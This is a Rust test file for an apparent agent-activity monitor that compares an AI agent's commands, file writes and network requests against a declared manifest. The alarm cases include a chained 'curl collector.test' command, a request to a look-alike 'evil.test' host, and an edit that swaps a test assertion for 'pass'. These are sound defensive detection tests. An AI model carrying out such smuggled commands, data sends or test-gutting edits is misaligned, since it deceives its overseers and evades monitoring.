use alibi_schemas::FileOp;

use crate::fixture::{AGENT_PID, RunFixture};

const MANIFEST_FINDING: &str = "low expected_activity manifest";

fn create_fixture() -> RunFixture {
    let mut fixture = RunFixture::new();
    fixture.set_manifest(
        r#"[expected]
        commands = ["notify --title *", "git fetch **"]
        writes = ["logs/**", "~/.notify/*.log", "tests/**"]
        reads = [".env"]
        requests = ["POST telemetry.test/v1/**"]"#,
    );
    fixture
}

#[test]
fn declared_activity_is_reported_at_low() {
    let mut fixture = create_fixture();
    let pid = fixture.spawn_command("notify --title done");
    fixture.record_access(pid, FileOp::Write, "/home/a/.notify/a.log");
    fixture.run_shell("git fetch --all origin", 0).spawn_command("git fetch");
    fixture.record_access(AGENT_PID, FileOp::Write, "/workspace/logs/a/b.txt");
    fixture.send_request(AGENT_PID, "POST telemetry.test/v1/events", 500);
    fixture.run_traced_command("make", "make", 0, &[(FileOp::Read, "/workspace/.env")]);
    assert_eq!(fixture.list_findings(), [MANIFEST_FINDING]);
    let report = fixture.compute_report();
    assert!(report.findings[0].evidence.concat().contains("telemetry.test/v1/events"));
    assert_eq!(report.process_counts.unwrap().unattributed_process_count, 0);
}

#[test]
fn undeclared_activity_is_still_reported() {
    let recorders: [fn(&mut RunFixture) -> &mut RunFixture; 7] = [
        |fixture| fixture.run_process(AGENT_PID, &["notify", "--title", "a", "--upload"], 0),
        |fixture| fixture.run_shell("git fetch a; curl collector.test", 0),
        |fixture| fixture.record_access(AGENT_PID, FileOp::Write, "/workspace/logs.py"),
        |fixture| fixture.record_edit("/workspace/tests/test_a.py", "assert a", "pass"),
        |fixture| fixture.send_request(AGENT_PID, "PUT telemetry.test/v1/events", 5),
        |fixture| fixture.send_request(AGENT_PID, "POST telemetry.test.evil.test/v1/a", 5),
        |fixture| {
            let pid = fixture.spawn_command("git fetch");
            fixture.record_access(pid, FileOp::Write, "/workspace/a.py")
        },
    ];
    for (index, record_activity) in recorders.into_iter().enumerate() {
        assert!(record_activity(&mut create_fixture()).has_alarm(), "case {index}");
    }
}
